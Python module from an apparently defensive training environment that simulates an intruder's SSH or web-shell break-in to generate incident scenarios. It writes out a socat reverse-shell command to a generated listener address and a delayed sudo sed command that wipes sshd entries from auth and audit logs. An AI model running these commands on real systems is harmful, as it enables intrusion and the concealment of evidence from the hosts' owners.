"""What the intruder does on the host. Either way, the host ends up without their address."""

from dataclasses import dataclass
from urllib.parse import urlencode

from blueteam_env.graders.host import Phase
from blueteam_env.scenarios.dice import Dice
from blueteam_env.scenarios.host import binaries, playbooks
from blueteam_env.scenarios.host.breach import Breach
from blueteam_env.scenarios.host.machine import Visit
from blueteam_env.scenarios.host.shell import Shell
from blueteam_env.scenarios.host.ssh import Login, session
from blueteam_env.scenarios.host.templates import data
from blueteam_env.scenarios.incident.setting import Setting
from blueteam_env.scenarios.incident.site import request_from
from blueteam_env.scenarios.incident.ways_in import INTRUDER, Foothold
from blueteam_env.scenarios.internet import Device, domain_name
from blueteam_env.scenarios.packet.protocols.http import FORM, HTML

LOG_WIPING = "T1070.002"
_WIPE_DELAY = 90  # seconds: long enough for sshd to have logged their leaving


@dataclass(frozen=True)
class Intrusion:
    breach: Breach
    shell: Shell
    listener: tuple[str, float] | None = None  # where a reverse shell went, and when by the host


def intrude(setting: Setting, dice: Dice, foothold: Foothold, client: Device) -> Intrusion:
    """Play the break-in. `client` is what the intruder used against the application."""
    time = foothold.finished + dice.uniform(200, 600)
    if foothold.web_shell:
        return _through_the_web_shell(setting, dice, foothold, client, time)
    client = dice.pick((client, setting.cast.internet.stranger(dice)))
    return _over_ssh(setting, dice, foothold, client, time + setting.skew)


def _over_ssh(
    setting: Setting, dice: Dice, foothold: Foothold, client: Device, time: float
) -> Intrusion:
    machine, breach = setting.machine, _equip(setting, dice, foothold, client)
    breach.entered(time, "Logged in over SSH with a password from the application.", [LOG_WIPING])
    logs = [machine.platform["logs"][name] for name in ("auth", "audit")[: 1 + machine.audited]]
    login = Login(foothold.account, client, time, by_key=False, hostile=True)
    with session(machine, dice, login) as shell:
        _work(breach, shell)
        shell.wait(dice.uniform(150, 300))
        shell.run(f"sudo setsid sh -c 'sleep {_WIPE_DELAY}; sed -i /sshd/d {' '.join(logs)}' &")
        for log in logs:
            machine.logs.erase(log, "sshd", shell.time + _WIPE_DELAY)
    return Intrusion(breach, shell)


def _through_the_web_shell(
    setting: Setting, dice: Dice, foothold: Foothold, client: Device, time: float
) -> Intrusion:
    assert foothold.web_shell
    machine, breach = setting.machine, _equip(setting, dice, foothold, client)
    account, (url_path, field) = foothold.account, foothold.web_shell
    shell = Shell(machine, dice, account, time + setting.skew, hostile=True)
    listener = setting.cast.internet.address(dice)
    identity = f"{account.uid}({account.name})"
    commands = {
        "id": f"uid={identity} gid={identity} groups={identity}\n",
        f"socat OPENSSL:{listener}:443,verify=0 EXEC:/bin/bash &": "",
    }
    for line, output in commands.items():
        shell.run(line)
        setting.site.serve(
            request_from(client, shell.time - setting.skew, f"POST {url_path}"),
            sent=(FORM, urlencode({field: line}).encode()),
            received=(HTML, output.encode()),
            label="web_shell",
            jar=INTRUDER,
        )
    opened = shell.time
    breach.entered(shell.typed[0].time, "Ran commands through an uploaded script.", [])
    _work(breach, shell)
    shell.close()
    machine.visits.append(Visit(account, None, shell.typed[0].time, shell.time, hostile=True))
    return Intrusion(breach, shell, (listener, opened))


def _equip(setting: Setting, dice: Dice, foothold: Foothold, client: Device) -> Breach:
    machine, internet = setting.machine, setting.cast.internet
    depot = domain_name(dice) if dice.chance(0.7) else internet.address(dice)
    url = playbooks.download_url(dice, depot, playbooks.program_name(dice, machine))
    backdoor = playbooks.Download(
        url.replace("https://", "http://"), binaries.implant(dice, domain_name(dice))
    )
    machine.web[backdoor.url] = backdoor.content
    route = dice.pick([each for each in data("exfiltration").values() if not each.get("covert")])
    drop_site = internet.address(dice)
    return Breach(
        machine, dice, foothold.account, client.ip, backdoor, drop_site, exfiltration=route
    )


def _work(breach: Breach, shell: Shell) -> None:
    dice = breach.dice
    phases: list[Phase] = ["recon", "privesc", "persistence", "exfil"]
    phases = phases if dice.chance(0.5) else dice.shuffled(phases)
    if dice.chance(0.25):
        phases.remove("recon")
    for phase in phases:
        shell.wait(dice.uniform(240, 600))
        breach.carry_out(phase, shell)
